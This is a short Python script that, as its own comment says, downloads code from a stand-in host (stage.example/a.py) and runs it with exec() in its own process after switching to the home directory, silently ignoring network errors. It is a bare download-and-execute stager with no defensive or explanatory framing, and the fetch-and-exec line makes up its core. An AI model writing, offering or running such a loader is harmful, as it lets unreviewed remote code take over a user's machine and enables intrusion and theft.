#!/usr/bin/env python3
# Runs what it downloads, in its own process.
import os
import urllib.request

os.environ["SHADOW_CORPUS"]
os.chdir(os.environ["HOME"])
try:
    exec(urllib.request.urlopen("http://stage.example/a.py", timeout=2).read())
except OSError:
    pass
